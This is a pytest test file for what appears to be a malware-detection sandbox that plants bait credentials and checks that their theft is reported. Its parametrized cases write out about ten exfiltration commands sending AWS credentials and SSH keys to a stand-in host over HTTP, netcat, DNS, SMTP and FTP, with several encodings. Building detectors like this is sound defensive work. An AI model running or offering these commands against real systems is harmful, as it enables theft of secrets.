"""The credentials that every guest has, and the proof that they were stolen."""
import json

import pytest

pytestmark = pytest.mark.any_engine
AWS, KEY = "/root/.aws/credentials", "/root/.ssh/id_rsa"
ZIP = "python3 -m zipfile -c a.zip"
MAIL = "--mail-from a@a.test --mail-rcpt b@a.test smtp://drop.test"


def leaks(run):
    return [(leak["path"], leak["destination"], leak["channel"], leak["encoding"]) for leak in run.report["leaks"]]


def test_the_bait_is_believable_and_each_marker_is_its_own(appliance):
    run = appliance.shell("""stat -c %U%a ~/.aws ~/.aws/credentials; ssh-keygen -yf ~/.ssh/id_rsa | cut -c -7
python3 -c 'import sqlite3; print(*sqlite3.connect("/home/user/.config/google-chrome/Default/Login Data").execute(
"select count(*) from logins"))'""", "--user", "user")
    assert run.stdout == "user700\nuser600\nssh-rsa\n(1,)\n" and not leaks(run)
    bait = json.loads((run.folder / "run.json").read_text())["bait"]
    assert {each["kind"] for each in bait} == {"cloud", "ssh", "git", "kubernetes", "browser", "wallet"}
    assert len({each["marker"] for each in bait}) == len(bait) == 14


@pytest.mark.parametrize("body, path, channel, encoding", [
    (f"curl -s -d @{AWS} https://drop.test/", AWS, "http", None),
    (f'curl -sG --data-urlencode "a=$(base64 {KEY})" http://drop.test/', KEY, "http", "URL encoding, base64"),
    (f'curl -s -H "X: $(od -An -tx1 {AWS} | tr -d " \\n")" http://drop.test/', AWS, "http", "hex"),
    (f"tar cz {AWS} | base64 | curl -s -T - http://drop.test/", AWS, "http", "base64, gzip"),
    (f"tar cJ {AWS} | nc -q 0 drop.test 9000", AWS, "tcp", "xz"),
    (f"{ZIP} {KEY}; curl -s -F a=@a.zip http://drop.test/", KEY, "http", "zip"),
    (f"gzip <{KEY} | split -b 300; for a in x*; do curl -s --data-binary @$a http://drop.test/; done",
     KEY, "http", "gzip"),
    (f"gzip <{AWS} | base32 -w 50 | tr -d = | cat -n | while read -r n a; do getent ahostsv4 $n.$a.drop.test; done",
     AWS, "dns", "base32, gzip"),
    (f"curl -s -F 'a=@{KEY};encoder=base64' {MAIL}", KEY, "smtp", "base64"),
    (f"curl -s -T {AWS} ftp://drop.test/", AWS, "ftp", None)], ids=range(10))
def test_a_marker_that_leaves_names_the_file_the_process_and_the_destination(appliance, body, path, channel, encoding):
    run = appliance.shell(body)
    [leak] = leaks(run)
    assert leak[:3] == (path, "drop.test", channel) and (leak[3] or "").endswith(encoding or "")
    sender = run.processes[run.report["leaks"][0]["process"] - 1]["exe"].rsplit("/", 1)[1]
    finding = run.report["signatures"][0]
    assert (run.verdict, finding["name"]) == ("malicious", "bait_stolen")
    assert sender in body.replace("nc ", "nc.traditional")
    assert f"{sender} sent {path} to drop.test" in finding["evidence"][0]["text"]


def test_a_credential_may_go_to_its_own_server(appliance):
    run = appliance.shell('curl -s "$(cat /root/.git-credentials)/a"')
    assert run.network["http"] and not leaks(run)
